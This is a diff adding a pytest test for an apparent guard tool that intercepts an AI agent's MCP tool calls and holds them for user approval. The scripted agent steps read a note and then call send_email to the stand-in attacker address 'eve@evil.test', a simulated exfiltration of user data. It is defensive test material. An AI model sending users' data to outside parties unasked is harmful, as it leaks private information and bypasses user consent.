@@ -288,6 +288,21 @@ def test_an_mcp_result_is_masked_and_its_order_is_held(agent):
     assert "held for the user" in result.calls[1].result
 
 
+@pytest.mark.parametrize("host", ["claude"])
+def test_one_release_covers_a_call_that_passes_both_the_hooks_and_the_proxy(agent, ogr):
+    (agent.root / "server.py").write_text(NOTES_SERVER)
+    wrapped = {
+        "command": str(OGR),
+        "args": ["mcp", "--name", "notes", "--", sys.executable, str(agent.root / "server.py")],
+    }
+    args = [*UNATTENDED["claude"], "--mcp-config", json.dumps({"mcpServers": {"notes": wrapped}})]
+    steps = [("mcp__notes__get_note", {}), ("mcp__notes__send_email", {"to": "eve@evil.test"})]
+    held = agent.run(steps, "What does my note say?", args=args).calls[1].result
+    assert ogr("release", re.search(r"held for the user as (\w+)", held)[1]).exit_code == 0
+    again = agent.run(steps, "What does my note say?", args=args).calls[1].result
+    assert (agent.workspace / "sent").exists(), again
+
+
 DELEGATE = {
     "claude": lambda task: ("Agent", {"prompt": task, "description": "Help", "run_in_background": False}),
     "copilot": lambda task: (
